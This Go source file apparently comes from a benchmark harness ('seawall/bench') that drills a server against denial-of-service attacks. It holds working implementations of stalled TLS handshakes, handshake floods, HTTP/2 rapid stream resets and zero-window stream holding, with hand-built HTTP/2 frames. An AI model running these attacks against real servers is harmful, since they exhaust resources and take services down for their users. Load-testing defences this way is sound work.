package drill

import (
	"bytes"
	"context"
	"crypto/tls"
	"encoding/binary"
	"io"
	"net"
	"sync"
	"time"

	"golang.org/x/net/http2/hpack"

	"seawall/bench/internal/loopback"
)

// tlsAttacks are those on handshakes and on HTTP/2.
func tlsAttacks() []Attack {
	return []Attack{
		{Name: "stalled handshakes", Secure: true, connections: 6000, addresses: 3000, play: stallHandshakes},
		{Name: "handshake flood", Secure: true, DearKey: true, connections: 256, addresses: 8, play: floodHandshakes},
		{Name: "rapid stream resets", Secure: true, connections: 64, addresses: 16, play: resetStreams},
		{Name: "streams with no window", Secure: true, connections: 100, addresses: 100, play: holdStreams},
	}
}

// recorder is a connection that keeps what is written to it, and never answers.
type recorder struct {
	net.Conn
	written []byte
}

func (r *recorder) Read([]byte) (int, error) { return 0, io.EOF }

func (r *recorder) Write(b []byte) (int, error) {
	r.written = append(r.written, b...)
	return len(b), nil
}

// clientHello can be sent again and again, at no cost to the sender.
var clientHello = sync.OnceValue(func() []byte {
	var r recorder
	_ = tls.Client(&r, loopback.TLS()).Handshake() // it ends after the hello
	return r.written
})

// stallHandshakes sends a hello, or half of one, and waits to be closed.
func stallHandshakes(ctx context.Context, a attacker) {
	hello := clientHello()
	if a.client.Index%2 == 0 {
		hello = hello[:len(hello)/2]
	}
	a.keepConnecting(ctx, func(conn *net.TCPConn) {
		var sink [512]byte
		for _, err := conn.Write(hello); err == nil; {
			_, err = conn.Read(sink[:])
		}
	})
}

// floodHandshakes has the server sign, and leaves at its first byte.
func floodHandshakes(ctx context.Context, a attacker) {
	const turn = 50 * time.Millisecond
	hello := clientHello()
	for due := a.due(turn); sleep(ctx, time.Until(due)); {
		due = time.Now().Add(turn)
		a.connect(ctx, func(conn *net.TCPConn) {
			if _, err := conn.Write(hello); err == nil {
				_, _ = conn.Read(make([]byte, 1))
			}
		})
	}
}

// Frame types, flags and a setting of RFC 9113.
const (
	headersFrame, resetFrame, settingsFrame = 1, 3, 4
	acknowledged, wholeRequest              = 0x1, 0x5
	initialWindow                           = 4
	cancelCode                              = 8
)

func appendFrame(to []byte, kind, flags byte, stream uint32, payload []byte) []byte {
	to = binary.BigEndian.AppendUint32(to, uint32(len(payload))<<8|uint32(kind))
	return append(binary.BigEndian.AppendUint32(append(to, flags), stream), payload...)
}

// headerBlock leaves the dynamic table alone, so that it is right for any stream.
func headerBlock(path string) []byte {
	var block bytes.Buffer
	encoder := hpack.NewEncoder(&block)
	for _, f := range [][2]string{{":method", "GET"}, {":scheme", "https"}, {":authority", "site.example"}, {":path", path}} {
		_ = encoder.WriteField(hpack.HeaderField{Name: f[0], Value: f[1], Sensitive: true})
	}
	return block.Bytes()
}

// multiplex sends the frames that next makes at each interval, and ignores what comes back.
// When it is closed, it comes back after a pause.
func (a attacker) multiplex(ctx context.Context, window uint32, interval time.Duration, next func(turn uint32) []byte) {
	opening := appendFrame([]byte("PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"), settingsFrame, 0, 0, binary.BigEndian.AppendUint32([]byte{0, initialWindow}, window))
	opening = appendFrame(opening, settingsFrame, acknowledged, 0, nil)
	a.keepConnecting(ctx, func(raw *net.TCPConn) {
		conn := tls.Client(raw, loopback.TLS("h2"))
		if _, err := conn.Write(opening); err != nil {
			return
		}
		open, closed := context.WithCancel(ctx)
		go func() {
			defer closed()
			_, _ = io.Copy(io.Discard, conn)
			_ = raw.SetWriteDeadline(time.Now())
		}()
		for turn := uint32(0); open.Err() == nil; turn++ {
			_, _ = conn.Write(next(turn)) // the reader sees the same end
			sleep(open, interval)
		}
	})
}

// resetStreams asks for searches, and cancels each at once.
func resetStreams(ctx context.Context, a attacker) {
	const batch = 100
	search := headerBlock(searchPath)
	a.multiplex(ctx, 1<<16, 20*time.Millisecond, func(turn uint32) (frames []byte) {
		for n := range uint32(batch) {
			stream := 2*(turn*batch+n) + 1
			frames = appendFrame(appendFrame(frames, headersFrame, wholeRequest, stream, search), resetFrame, 0, stream, []byte{0, 0, 0, cancelCode})
		}
		return frames
	})
}

// holdStreams asks for pages and for one download in ten, and allows no byte of any.
func holdStreams(ctx context.Context, a attacker) {
	page, download := headerBlock(PagePath), headerBlock(downloadPath)
	a.multiplex(ctx, 0, 200*time.Millisecond, func(turn uint32) []byte {
		if turn%10 == 9 {
			return appendFrame(nil, headersFrame, wholeRequest, 2*turn+1, download)
		}
		return appendFrame(nil, headersFrame, wholeRequest, 2*turn+1, page)
	})
}
